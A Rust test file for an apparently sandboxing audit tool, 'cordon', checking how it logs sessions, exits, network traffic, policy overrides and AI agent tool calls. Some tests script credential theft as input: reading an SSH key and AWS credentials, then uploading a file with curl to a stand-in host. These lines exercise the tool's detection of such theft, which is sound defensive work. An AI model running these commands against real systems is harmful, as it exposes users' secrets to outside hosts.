//! What the log says of a session, its commands, its traffic and its agent, and how severe that is.

use serde_json::{Value, json};

use crate::support::World;
use crate::support::model::{Model, Reply};
use crate::support::web::upload_server;

const POLICY: &str = "/etc/cordon/policy.toml";

fn last(world: &World, kind: &str) -> Value {
    world.events_of(kind).pop().unwrap()
}

fn findings(world: &World) -> Vec<Value> {
    let all = world
        .events()
        .into_iter()
        .map(|mut it| it["finding"].take());
    all.filter(|finding| !finding.is_null()).collect()
}

#[test]
fn a_session_names_its_machine_user_policy_and_commit_however_git_keeps_that() {
    let world = World::new();
    let said = |script: &str| world.sh(script).stdout.trim().to_owned();
    for change in [
        "true",
        "git pack-refs --all",
        "git checkout -q --detach",
        "git checkout -qb a/b; git commit -qm More --allow-empty",
    ] {
        world.sh(format!("{change}; cordon run true"));
        let session = last(&world, "session");
        assert_eq!(session["commit"], said("git rev-parse HEAD"), "{change}");
        let branch = session["branch"].as_str().unwrap_or_default();
        assert_eq!(branch, said("git branch --show-current"));
    }
    let session = last(&world, "session");
    assert_eq!(session["repository"], json!(world.project));
    assert_eq!(session["version"], env!("CARGO_PKG_VERSION"));
    for event in world.events() {
        assert_eq!(event["uid"], world.uid());
        assert_eq!(
            event["host"],
            rustix::system::uname().nodename().to_str().unwrap()
        );
    }
    world.managed(POLICY, "cordon.audit.keepDays = 30");
    world.confined("true").run().ok();
    let managed = last(&world, "session");
    world
        .confined_with(&["--deny-read", "a"], "true")
        .run()
        .ok();
    let flagged = last(&world, "session");
    assert!(session["managed_hash"].is_null() && managed["managed_hash"].is_string());
    assert_eq!(managed["managed_hash"], flagged["managed_hash"]);
    assert_ne!(managed["policy_hash"], flagged["policy_hash"]);
}

#[test]
fn a_command_ends_with_its_status_and_what_it_changed() {
    let world = World::new();
    world.sh("touch gone; echo out > .gitignore");
    let script = "rm gone; echo >> README.md; mkdir d; touch d/Makefile d/b out; git add -A; \
                  sleep 0.05; exit 7";
    world.confined(script).run().exits(7);
    let exit = last(&world, "exit");
    assert_eq!(exit["status"], 7);
    assert!(exit["duration_ms"].as_u64().unwrap() >= 50);
    let changes = json!({"added": 2, "modified": 1, "removed": 1});
    assert_eq!(exit["changes"], changes);
    assert_eq!(exit["flagged"], json!(["d/Makefile"]));
    world.confined("kill -9 $$").run().exits(137);
    assert_eq!(last(&world, "exit")["status"], 137);
    world.cordon(["run", "no-such-program"]).run().exits(127);
    assert_eq!(last(&world, "exit")["status"], 127);
}

#[test]
fn a_stolen_key_outranks_a_stray_write_and_a_probe_is_nothing() {
    let world = World::new();
    let key = world.write(world.home.join(".ssh/id_ed25519"), "key");
    let netrc = world.write(world.home.join(".netrc"), "");
    let script = "cat ~/.ssh/id_ed25519; touch ../outside/a; curl -s http://unlisted.test; \
                  python3 -c 'import netrc; netrc.netrc()'";
    world.confined(script).run();
    let stolen = world.event("fs_read", key);
    assert_eq!(stolen["severity"], "high");
    assert_eq!(stolen["finding"], "credential_read");
    let stray = world.event("fs_write", world.outside.join("a"));
    assert_eq!(stray["severity"], "low");
    assert_eq!(world.event("network", "unlisted.test")["severity"], "low");
    let probe = world.event("fs_read", netrc);
    assert_eq!(
        json!([probe["severity"], probe["routine"]]),
        json!(["info", true])
    );
}

#[test]
fn bytes_are_counted_in_a_tunnel_and_for_each_request_that_is_read() {
    let world = World::with_private_network();
    upload_server(world.listen_elsewhere("192.0.2.7", 80));
    world.write("body", vec![b'x'; 300_000]);
    world.write(world.home.join(".aws/credentials"), "key");
    let upload = |before: &str, options: &str| {
        let curl = "curl -sf -H Expect: -T body 'http://192.0.2.7/in/box?token=hunter2'";
        let script = format!("{before}; {curl} {options}");
        let run = world.confined_with(&["--allow-domain", "192.0.2.7"], script);
        run.run().ok();
        let traffic = last(&world, "traffic");
        let bytes = |name: &str| traffic[name].as_u64().unwrap();
        assert!(
            (300_000..300_400).contains(&bytes("bytes_sent")),
            "{traffic}"
        );
        assert!((2..100).contains(&bytes("bytes_received")), "{traffic}");
        assert_eq!(traffic["domain"], "192.0.2.7");
        assert_eq!(traffic["process"], "curl");
        traffic
    };
    for tunnel in ["--proxytunnel", "--noproxy '*'"] {
        assert!(upload("true", tunnel)["method"].is_null());
    }
    let read = upload("true", "");
    assert_eq!(
        json!([read["method"], read["url_path"]]),
        json!(["PUT", "/in/box"])
    );
    assert_eq!(findings(&world), [] as [Value; 0]);
    let after = upload("cat ~/.aws/credentials", "");
    assert_eq!(after["finding"], "upload_after_credential_read");
    assert_eq!(after["severity"], "critical");
    assert!(!json!(world.events()).to_string().contains("hunter2"));
}

#[test]
fn a_grant_that_a_lock_overrides_is_logged_and_is_no_refusal() {
    let world = World::new();
    world.managed(POLICY, "sandbox.network.allowManagedDomainsOnly = true");
    world.user_policy("sandbox.network.allowedDomains = ['mine.test']");
    world.confined("true").run().ok().stderr_lacks("refused");
    assert_eq!(last(&world, "policy")["severity"], "low");
    let flags = ["--allow-domain", "paste.test", "--fail-on", "refusal"];
    world.confined_with(&flags, "true").run().ok();
    assert_eq!(findings(&world), ["lock_attempt"]);
    world
        .sh("cordon audit list --severity medium")
        .stdout_has("override (sandbox.network.allowedDomains: paste.test (--allow-domain")
        .stdout_has("/etc/cordon/policy.toml:1");
}

/// Has the agent write a file and run a command, and gives the session's story.
fn story(world: &World, command: &[&str]) -> Vec<Value> {
    let write = json!({"file_path": world.path("made"), "content": "x"});
    let model = Model::start([
        Reply::tool("Write", write),
        Reply::tool("Bash", json!({"command": "rm made; exit 3"})),
        Reply::text("Done."),
    ]);
    let run = model.point(world.cordon(command));
    run.deadline(std::time::Duration::from_secs(120)).run().ok();
    let list = world.sh("cordon audit list --json --session last");
    list.json_lines()
}

#[track_caller]
fn tells_in_order(story: &[Value], steps: &[Value]) {
    let mut records = story.iter();
    for step in steps {
        let mut members = step.as_object().unwrap().iter();
        let fits = |record: &Value| members.clone().all(|(name, it)| record[name] == *it);
        assert!(records.any(fits), "no {:?} in {story:#?}", members.next());
    }
}

#[test]
fn the_built_in_agents_prompt_is_logged_and_its_text_only_if_the_admin_says_so() {
    let world = World::new();
    world.user_policy("cordon.audit.prompts = true");
    let agent = ["agent", "-p", "tidy up", "--permission-mode", "acceptEdits"];
    let steps = |prompt: Value| {
        [
            json!({"type": "prompt", "detail": prompt}),
            json!({"operation": "Write", "path": world.path("made")}),
            json!({"type": "exit", "status": 3}),
        ]
    };
    tells_in_order(&story(&world, &agent), &steps(Value::Null));
    assert!(!json!(world.events()).to_string().contains("tidy up"));
    world.managed(POLICY, "cordon.audit.prompts = true");
    tells_in_order(&story(&world, &agent), &steps("tidy up".into()));
}

#[test]
fn claude_codes_prompt_and_file_tools_are_logged_and_cordons_own_traffic_is_not() {
    let world = World::new();
    world.add_claude();
    world.managed(POLICY, "cordon.audit.prompts = true");
    let claude = "supervise -- claude -p tidy --allowedTools=Write,Bash";
    let story = story(&world, &claude.split(' ').collect::<Vec<_>>());
    let steps = [
        json!({"type": "prompt", "detail": "tidy"}),
        json!({"type": "tool", "operation": "Write", "path": world.path("made")}),
        json!({"type": "exit", "status": 3}),
    ];
    tells_in_order(&story, &steps);
    assert!(!json!(story).to_string().contains("control socket"));
    let check = world.cordon(["policy", "check", "--json", "--against-log"]);
    let replay = check.run().ok().json()["log"].take();
    assert_eq!(replay["changes"], json!([]), "{replay}");
}

#[test]
fn an_older_log_of_an_agents_control_socket_is_no_regression() {
    let world = World::new();
    let socket = json!({
        "v": 1, "seq": 1, "time": "", "session": "a", "type": "network", "decision": "allow",
        "rule": "default: the agent's control socket", "source": "built-in", "layer": "default",
        "path": "/state/live/a/agent/control", "count": 1,
    });
    let changes = |record: &Value| {
        world.write(world.state.join("cordon/audit/a.jsonl"), record.to_string());
        let check = world.cordon(["policy", "check", "--json", "--against-log"]);
        check.run().json()["log"]["changes"]
            .as_array()
            .unwrap()
            .len()
    };
    assert_eq!(changes(&socket), 0);
    let mut granted = socket;
    (granted["source"], granted["layer"]) = ("policy.toml:1".into(), "user".into());
    assert_eq!(changes(&granted), 1);
}
